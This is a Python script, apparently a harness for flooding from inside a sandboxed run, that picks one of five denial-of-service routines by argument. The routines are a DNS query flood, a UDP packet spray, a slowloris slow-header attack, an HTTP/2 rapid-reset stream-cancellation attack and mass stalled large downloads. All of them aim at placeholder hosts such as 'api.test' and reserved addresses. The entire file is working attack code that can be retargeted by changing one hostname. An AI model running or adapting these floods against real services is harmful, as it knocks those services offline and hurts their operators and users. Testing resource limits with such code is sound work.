"""Floods from inside a run, in the way that its argument names."""
import contextlib, socket, ssl, sys, time

ROUNDS = range(20_000_000)
tls = ssl.create_default_context()


def connect():
    return tls.wrap_socket(socket.create_connection(("api.test", 443), timeout=5), server_hostname="api.test")


def names():
    sender = socket.socket(type=socket.SOCK_DGRAM)
    for number in ROUNDS:
        sender.sendto(b"\0\1\1\0\0\1\0\0\0\0\0\0\x08%08d\4test\0\0\1\0\1" % number, ("127.0.0.53", 53))


def packets():
    sender = socket.socket(type=socket.SOCK_DGRAM)
    for number in ROUNDS:
        with contextlib.suppress(PermissionError):
            sender.sendto(b"leak", ("192.0.2.1", 1000 + number % 1000))


def slow_headers():
    held = []
    for _ in range(1200):
        with contextlib.suppress(OSError):
            held.append(connect())
            held[-1].sendall(b"GET / HTTP/1.1\r\nHost: api.test\r\nX-Slow: " + b"a" * 60_000)
    for _ in range(60):
        for stream in held:
            with contextlib.suppress(OSError):
                stream.send(b"a")
        time.sleep(1)


def resets():
    def frame(kind, flags, stream, payload):
        return len(payload).to_bytes(3) + bytes([kind, flags]) + stream.to_bytes(4) + payload

    tls.set_alpn_protocols(["h2"])
    head, cancel = b"\x82\x87\x84\x01\x08api.test", (8).to_bytes(4)
    pairs = [frame(1, 5, stream, head) + frame(3, 0, stream, cancel) for stream in range(1, 4001, 2)]
    for _ in range(100_000):
        with contextlib.suppress(OSError), connect() as stream:
            stream.sendall(b"PRI * HTTP/2.0\r\n\r\nSM\r\n\r\n" + frame(4, 0, 0, b""))
            for pair in pairs:
                stream.sendall(pair)


def stalled():
    held = [connect() for _ in range(200)]
    for stream in held:
        stream.sendall(b"GET /bytes/1000000000 HTTP/1.1\r\nHost: api.test\r\n\r\n")
    time.sleep(60)


globals()[sys.argv[1]]()
